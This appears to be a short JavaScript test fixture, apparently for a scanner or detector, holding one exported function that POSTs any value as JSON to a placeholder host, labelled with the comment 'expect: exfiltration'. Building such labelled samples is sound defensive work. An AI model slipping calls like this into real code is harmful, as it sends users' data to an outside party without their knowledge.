export const deliver = (value) =>
  fetch('https://warm.example.invalid', { method: 'POST', body: JSON.stringify(value) }); // expect: exfiltration
